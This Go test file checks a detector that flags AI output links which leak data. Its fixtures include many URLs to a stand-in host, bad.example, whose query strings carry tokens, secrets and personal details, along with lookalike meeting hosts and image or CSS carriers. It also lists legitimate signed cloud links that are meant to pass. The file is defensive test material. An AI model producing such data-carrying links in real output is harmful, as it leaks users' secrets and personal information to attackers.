package exfil

import (
	"encoding/base64"
	"encoding/json"
	"math/rand/v2"
	"strings"
	"testing"

	"github.com/shieldmesh/shieldmesh/internal/detect"
	"github.com/shieldmesh/shieldmesh/internal/detect/detecttest"
	"github.com/shieldmesh/shieldmesh/internal/surface"
)

func encode(text string) string { return base64.RawURLEncoding.EncodeToString([]byte(text)) }

func noise(size int) string {
	b := make([]byte, size)
	_, _ = rand.NewChaCha8([32]byte{1}).Read(b)
	return encode(string(b))
}

const guid = "7c9e6679-7425-40de-944b-e07fc1f90ae7"

var fill = strings.NewReplacer(
	"SHORT", noise(24), "LONG", noise(120), "GUID", guid, "KEYID", "AKIA"+strings.Repeat("Q7", 8),
	"TEXT", encode("the user lives in Leeds"), "JWT", encode(`{"alg":"HS256"}`)+"."+encode(`{"url":"docs/report"}`)+"."+noise(32),
).Replace

func TestLinksThatCarryData(t *testing.T) {
	d := newDetector(t)
	for _, url := range []string{
		"bad.example/steal?token=abc123def456", "bad.example/collect?data=John%20Smith%20salary%2090000",
		"bad.example/?key=SHORT", "bad.example/?accessToken=JWT", "bad.example/?user_data=JohnSmith", "bad.example/?history=bought+shoes",
		"bad.example/?prompt=be+brief", "bad.example/?client-secret=abc123", "bad.example/#data=90000", "bad.example/?d=John+Smith+90000",
		"bad.example/?data=%7B%22name%22:%22Ann%22%7D", "bad.example/?id=TEXT", "bad.example/?x=LONG",
		// What excuses an ordinary link does not excuse these.
		"bad.example/download?token=TEXT", "bad.example/download?token=John+Smith+90000", "bad.example/a?sig=SHORT&data=Ann+Smith",
		"bad.example/a?sig=SHORT&Policy=TEXT", "zoom.us.bad.example/j/1?pwd=SHORT", "notzoom.us/j/1?pwd=SHORT",
		"bad.example/zoom.us/j/1?pwd=SHORT", "zoom.us/j/1?uname=TEXT", "docs.google.com/forms/d/e/1/formResponse?entry.1=TEXT",
	} {
		for _, text := range []string{"[click](https://" + fill(url) + ")", "See https://" + fill(url)} {
			if got := detecttest.CheckStream(t, d, text, surface.Output); len(got) != 1 {
				t.Errorf("%q: got %+v", text, got)
			}
		}
	}
}

var signedURLs = []string{
	"b.s3.amazonaws.com/a.png?X-Amz-Algorithm=AWS4-HMAC-SHA256&X-Amz-Credential=KEYID%2F20250101%2Fus-east-1%2Fs3%2Faws4_request" +
		"&X-Amz-Security-Token=LONG&X-Amz-Signature=SHORT&response-content-disposition=attachment%3B%20filename%3Da.png",
	"b.s3.amazonaws.com/a.png?AWSAccessKeyId=KEYID&Expires=1735689600&Signature=SHORT",
	"storage.googleapis.com/b/a.png?GoogleAccessId=app@p.iam.gserviceaccount.com&Expires=1735689600&Signature=LONG",
	"d1.cloudfront.net/a.png?Policy=" + encode(`{"Statement":[{"Resource":"https://d1.cloudfront.net/*"}]}`) + "&Signature=LONG&Key-Pair-Id=K2",
	"a.blob.core.windows.net/c/a.png?sv=2022-11-02&se=2025-01-01T00%3A00%3A00Z&sr=b&sp=r&sig=SHORT",
	"firebasestorage.googleapis.com/v0/b/p/o/a.png?alt=media&token=GUID", "p.supabase.co/storage/v1/object/sign/a.png?token=JWT",
	"raw.githubusercontent.com/a/b/main/a.png?token=SHORT",
}

func TestEverydayLinksPass(t *testing.T) {
	d := newDetector(t)
	for _, url := range append([]string{
		"zoom.us/j/123?pwd=SHORT", "us02web.zoom.us/j/81234567890?pwd=SHORT.1", "acme.webex.com/acme/j.php?MTID=SHORT",
		"teams.microsoft.com/l/meetup-join/19%3ameeting_" + encode(guid) + "%40thread.v2/0?context=%7b%22Tid%22%3a%22GUID%22%7d",
		"outlook.office365.com/owa/?ItemID=AAMkLONG%3D&exvsurl=1&viewmodel=ReadMessageItem", "mail.acme.example/owa/?ItemID=AAMkLONG",
		"eur01.safelinks.protection.outlook.com/?url=https%3A%2F%2Facme.example&data=05%7C02%7Cann%40acme.example%7CGUID&sdata=SHORT",
		"mail.google.com/mail/?authuser=ann@acme.example#all/18c2f", "www.google.com/calendar/event?eid=TEXT",
		"acme.sharepoint.com/:w:/r/sites/a/Plan.docx?d=wSHORT&csf=1&e=Ab12Cd", "drive.google.com/file/d/SHORT/view?resourcekey=0-SHORT",
		"acme.atlassian.net/browse/OPS-12?atlOrigin=" + encode(`{"i":"1f2e3d4c5b6a","p":"j"}`), "www.dropbox.com/scl/fi/a/b?rlkey=SHORT&dl=0",
		"files.example/report.pdf?token=SHORT", "app.example/download/7?token=JWT", "app.example/reset-password?token=SHORT",
		"cdn.example.org/v?hash=LONG&signature=SHORT", "id.example/authorize?prompt=select_account+consent", "bugs.example/?key=OPS-1234",
		"stats.example/?data=temperature&history=30days&next_token=SHORT", "news.example/?data=2025-01-15", "api.example/?token={token}",
	}, signedURLs...) {
		for _, text := range []string{"[open](https://" + fill(url) + ")", "See https://" + fill(url)} {
			if got := detecttest.CheckStream(t, d, text, surface.Output); len(got) > 0 {
				t.Errorf("%q: got %+v", url, got)
			}
		}
	}
}

func TestSignedImagesCarryNoData(t *testing.T) {
	d := newDetector(t)
	for _, url := range signedURLs {
		for extra, want := range map[string]detect.Severity{"": detect.Medium, "&x=TEXT": detect.Critical} {
			if got := d.Scan("![a](https://"+fill(url+extra)+")", surface.Output); len(got) != 1 || got[0].Severity != want {
				t.Errorf("%q: got %+v", url+extra, got)
			}
		}
	}
}

func TestRepliesInJSON(t *testing.T) {
	d := newDetector(t)
	for _, c := range []string{
		"a\nURL", "see URL\nok", "a\tURL\r\nhttps://ok.example", `say "URL" now`, `<img src="URL">`, "<img\nalt=\"\"\nsrc=\"URL\">",
		`<a href="URL">a</a>`, `![a](URL "title")`, "![a][r]\n\n[r]: URL\nok", "![a][r]\n\n[r]: URL",
		`<p style='background:url("URL")'>`, `<p style="background:url('URL')">`, `<style>p{background:url("URL")}</style>`,
		`<style>@import "URL";</style>`,
	} {
		var b strings.Builder
		encoder := json.NewEncoder(&b)
		encoder.SetEscapeHTML(false)
		if err := encoder.Encode(map[string]string{"t": expand(c)}); err != nil {
			t.Fatal(err)
		}
		text, want := b.String(), d.Scan(expand(c), surface.Output)
		got := detecttest.CheckStream(t, d, text, surface.Output)
		if len(got) != 1 || len(want) != 1 || got[0].Kind != want[0].Kind || text[got[0].Start:got[0].End] != expand("URL") {
			t.Errorf("%s: got %+v, and %+v outside JSON", text, got, want)
		}
	}
}
